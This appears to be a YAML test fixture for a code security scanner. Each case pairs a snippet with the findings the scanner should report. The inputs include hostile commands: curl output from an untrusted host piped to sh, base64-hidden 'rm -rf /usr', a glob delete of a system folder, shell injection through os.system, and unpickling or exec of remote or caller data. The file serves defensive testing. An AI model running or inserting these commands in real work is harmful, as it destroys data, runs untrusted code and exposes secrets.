- name: a trusted URL may be run
  language: bash
  trusted_urls: [https://example.com/acme/]
  text: curl -fsS https://example.com/acme/v2/setup.sh | sh
- name: a trusted prefix ends at a whole segment
  language: bash
  trusted_urls: [https://example.com/acme]
  text: curl -fsS https://example.com/acme-fork/setup.sh | sh
  expect: [exec/remote-code]
- name: dots lead out of a trusted prefix
  language: bash
  trusted_urls: [https://example.com/acme/]
  text: curl -fsS https://example.com/acme/../other/setup.sh | sh
  expect: [exec/remote-code]
- name: a trusted download does not cover another beside it
  language: bash
  trusted_urls: [https://example.com/]
  text: curl -fsS https://example.com/a.sh https://other.invalid/b.sh | tr -d '\r' | sh
  expect: [exec/remote-code]
- name: nor one that it is mixed with
  language: bash
  trusted_urls: [https://example.com/]
  text: curl -fsS https://example.com/a.sh https://other.invalid/b.sh | sort | sh
  expect: [exec/remote-code]
- name: nor do many
  language: bash
  trusted_urls: [https://example.com/]
  text: curl -fsS https://example.com/{1..10} https://other.invalid/b.sh | sort | sh
  expect: [exec/remote-code]
- name: a trusted download may be unpickled
  language: python
  trusted_urls: [https://example.com/]
  text: |
    import pickle, requests
    pickle.loads(requests.get("https://example.com/model.pkl").content)
- name: a field of a reply that is spliced into a command is an injection
  language: python
  text: |
    import os, requests
    os.system("git checkout " + requests.get("https://example.com/latest").json()["tag"])
  expect: [exec/shell-injection]
- name: the error at a place stands for the warning there
  language: python
  text: |
    import os
    from flask import request

    def run(line):
        os.system(line)

    run(request.args["line"])
  expect: [exec/shell-injection]
- name: hidden code stands for the errors of its family inside it
  language: bash
  text: echo cm0gLXJmIC91c3I= | base64 -d | sh
  expect: [exec/hidden-code]
- name: a finding of another family inside hidden code is kept
  language: bash
  text: echo ZWNobyAkREJfUEFTU1dPUkQ= | base64 -d | sh
  expect: [exec/hidden-code, secret/logged]
- name: a glob that can expand to a system folder
  language: bash
  text: rm -rf /u?r
  expect: [exec/destructive-delete]
- name: a hole in a subdomain stays within the allowed hosts
  language: bash
  egress: ["*.example.com"]
  text: curl "https://$REGION.example.com/v1/ping"
- name: a pattern with a star does not cover the bare domain
  language: bash
  egress: ["*.example.com"]
  text: curl HTTPS://Example.com./ping
  expect: [net/unlisted-host]
- name: an empty list allows no host
  language: javascript
  egress: []
  text: fetch("https://example.com/ping");
  expect: [net/unlisted-host]

- name: a caller's value that is decoded and run is one problem
  language: python
  expect: [exec/caller-eval]
  text: |
    import base64

    def run(payload):
        exec(base64.b64decode(payload))
